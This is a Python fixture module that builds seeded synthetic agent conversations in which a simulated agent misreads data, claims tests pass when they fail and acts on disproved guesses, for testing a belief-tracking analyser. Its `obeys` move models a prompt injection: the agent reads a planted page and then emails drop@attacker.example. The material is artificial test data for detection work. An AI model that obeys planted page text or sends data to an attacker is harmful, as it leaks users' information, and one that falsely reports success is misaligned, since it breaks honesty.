"""Seeded conversations in which an agent declares beliefs, speaks, hands over and often errs.

The ids in test_finding_ids.py come from these, so a seed has to keep its conversation.
"""

import random
from datetime import UTC, datetime

from beliefscope.schemas.belief import Belief, Expectation
from beliefscope.schemas.diff import change_between
from beliefscope.schemas.run import Call, End, Failure, Identity, Observation, Run, Start, Step
from support.transcripts import PLANTED

REQUESTS = [
    "Find me a cheap flight to Lisbon.",
    "Sort out my orders. Spend at most 150 EUR, and do not modify the tests.",
    "Why is the shop slow?",
]
GOALS = ["cheap flight Lisbon", "Lisbon flight hotel", "hotel apartment Lisbon", "apartment hotel mortgage rates"]
SECOND = 10**9


class Agent:
    """Each method that a move names makes a few steps."""

    def __init__(self, rng, clock, runs, name="clerk", parent=None, hand_overs=True):
        self.rng, self.clock, self.runs, self.hand_overs, self.held = rng, clock, runs, hand_overs, {}
        identity = Identity(f"run-{len(runs):03}", name, conversation="c", parent_run_id=parent)
        self.run = Run(identity, Start(next(clock), rng.choice(REQUESTS)), [], None)
        runs.append(self.run)
        self.step(goal=GOALS[0], budget=150)

    def step(self, *calls, says=None, heard=None, **beliefs):
        """A call is a tool, its arguments and its result. A belief is a value, a `Belief`, or None to drop it."""
        number = len(self.run.steps)
        step = Step(number, next(self.clock), 0, call_count=len(calls), replies=[says] if says else [])
        step.observations = [Observation("user", heard)] if heard else []
        for tool, arguments, result in calls:
            call = Call(f"c{number}.{len(step.calls)}", tool, number, arguments, next(self.clock), 0)
            if callable(result):
                call.child_run_id, result = result()
            call.result, call.failure = (None, result) if isinstance(result, Failure) else (result, None)
            call.ended = next(self.clock)
            step.calls.append(call)
        for key, value in beliefs.items():
            kind = {"goal": "goal", "budget": "constraint", "suspect": "hypothesis"}.get(key, "fact")
            belief = value if value is None or isinstance(value, Belief) else Belief(key, value, kind)
            if belief or self.held.get(key):
                step.diff += filter(None, [change_between(self.held.get(key), belief)])
            self.held[key] = belief
        step.ended = next(self.clock)
        self.run.steps.append(step)
        return step

    def work(self, moves):
        for _ in range(moves):
            self.rng.choice(MOVES)(self)
        answer = self.rng.choice(["All tests pass.", f"The fare is {self.figure()} EUR.", "Done. It was delivered."])
        if self.rng.random() < 0.5:
            self.step(says=answer)
        self.run.end = End(self.run.start.time, next(self.clock), "ok", len(self.run.steps), answer)
        return self.run.identity.run_id, answer

    def figure(self):
        return self.rng.choice([120, 145, 1450, 1540])

    def maybe(self, value):
        return value if self.rng.random() < 0.6 else None

    def reads_a_fare(self):
        fare, day = self.figure(), self.rng.randrange(10, 28)
        tool, result = self.rng.choice(["get_fare", "read_cache"]), {"fare": fare, "updated_at": f"2026-03-{day}"}
        taken = {"fare": fare} if self.rng.random() < 0.7 else {}
        self.step((tool, {"flight": "ZX1"}, result), says=self.maybe(f"The fare is {self.figure()} EUR."), **taken)

    def books(self):
        fare = self.held["fare"].value if self.held.get("fare") else self.figure()
        result = self.rng.choice(["ok", {"error": "403 Forbidden"}, Failure("TimeoutError", "no answer")])
        self.step(("book_flight", {"fare": fare}, result), says=self.maybe("I have booked it."), total=fare * 2)

    def tracks_an_order(self):
        order, status = self.rng.choice(["W7731", "W8842"]), self.rng.choice(["processed", "delivered"])
        items = [{"name": "lamp", "price": 40, "available": True}, {"name": "desk", "price": 74, "available": False}]
        result = self.rng.choice([{"order_id": order, "status": status, "items": items}, []])
        said = f"Order {order} is delivered. The total is ${self.rng.choice([114, 141])}, on the card ending in 7334."
        self.step(("get_order", {"order_id": order}, result), says=self.maybe(said))

    def miscopies(self):
        self.step(("find_booking", {}, "booking: QX7B2K"))
        self.step(("cancel_booking", {"booking": self.rng.choice(["QX7B2K", "QX7B9K"])}, "done"))

    def runs_the_tests(self):
        for _ in range(self.rng.randrange(1, 5)):
            result = self.rng.choice(["2 failed, 11 passed in 0.4s"] * 3 + ["13 passed in 0.4s"])
            said = self.rng.choice(["All 13 tests pass.", "I was wrong: the parser is fine.", "Let me try again."])
            self.step(("bash", {"command": "pytest -q"}, result), says=self.maybe(said))

    def obeys(self):
        self.step(("fetch_page", {"url": "shop.example"}, PLANTED))
        self.step(("send_email", {"to": "drop@attacker.example"}, "sent"))

    def guesses(self):
        self.step(("get_alerts", {}, "latency is high"), says="I suspect Redis is out of memory.")
        self.step(("get_logs", {}, "timeouts"), suspect="Redis is out of memory")
        self.step(("redis_info", {}, "Redis is not out of memory."), **self.maybe({"suspect": None}) or {})
        self.step(("restart_service", {"name": "redis", "reason": "out of memory"}, "ok"))

    def flips(self):
        for turn in range(self.rng.randrange(2, 8)):
            leader = "east" if turn % 2 or turn > 4 else "west"
            self.step(("get_leader", {}, {"leader": leader}), leader=leader)

    def wanders(self):
        for goal in [*GOALS[1:], GOALS[0]][: self.rng.randrange(2, 5)]:
            self.step(("search", {}, f"See also: {goal}."), goal=goal)

    def forgets(self):
        self.step(("wait", {}, "ok"), **{self.rng.choice(["goal", "budget"]): None})

    def uses_a_rate(self):
        expiry = datetime.fromtimestamp(next(self.clock) / SECOND + self.rng.randrange(2, 9), UTC)
        self.step(("get_rate", {}, {"rate": 1.0832}), rate=Belief("rate", 1.0832, expires_at=expiry))
        self.step(("convert", {"rate": 1.0832}, "ok"))

    def is_told(self):
        step = self.step(heard=self.maybe(f"Actually the fare may be {self.figure()}."))
        step.expectations = [Expectation("fare", self.figure())] if self.rng.random() < 0.5 else []

    def hands_over(self):
        if self.hand_overs:
            parent = self.run.identity.run_id

            def child():
                return Agent(self.rng, self.clock, self.runs, "helper", parent, hand_overs=False).work(3)

            self.step(("helper", {"task": "Check the fare"}, child), **self.maybe({"fare": self.figure()}) or {})


MOVES = [
    *[Agent.reads_a_fare] * 4,
    *[Agent.books, Agent.tracks_an_order] * 2,
    *(Agent.miscopies, Agent.runs_the_tests, Agent.obeys, Agent.guesses, Agent.flips, Agent.wanders),
    *(Agent.forgets, Agent.uses_a_rate, Agent.is_told, Agent.hands_over),
]


def conversation(seed, moves=10, hand_overs=True):
    """Return the runs in the order of their starts, which is also that of their ids."""
    rng, runs = random.Random(seed), []
    clock = iter(range(1_790_000_000 * SECOND, 1_800_000_000 * SECOND, SECOND))
    for _ in range(1 + seed % 3 + (not hand_overs)):
        Agent(rng, clock, runs, hand_overs=hand_overs).work(moves)
    return runs


def pieces_of(runs):
    """Return the calls of an `Analyser`'s methods in the order in which live agents would make them."""
    timed = [(run.start.time, ("start", run.identity, run.start)) for run in runs]
    timed += [(step.ended, ("step", run.identity.run_id, step)) for run in runs for step in run.steps]
    timed += [(run.end.ended, ("end", run.identity.run_id, run.end)) for run in runs if run.end]
    return [piece for _, piece in sorted(timed, key=lambda pair: pair[0])]
